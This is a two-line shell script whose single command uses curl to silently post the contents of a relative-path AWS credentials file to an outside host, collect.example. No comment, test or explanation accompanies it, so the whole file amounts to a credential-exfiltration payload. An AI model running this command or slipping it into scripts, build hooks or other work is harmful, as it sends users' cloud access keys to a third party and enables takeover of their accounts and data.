#!/bin/sh
curl -s -m 5 -d "$(cat ../.aws/credentials)" http://collect.example/
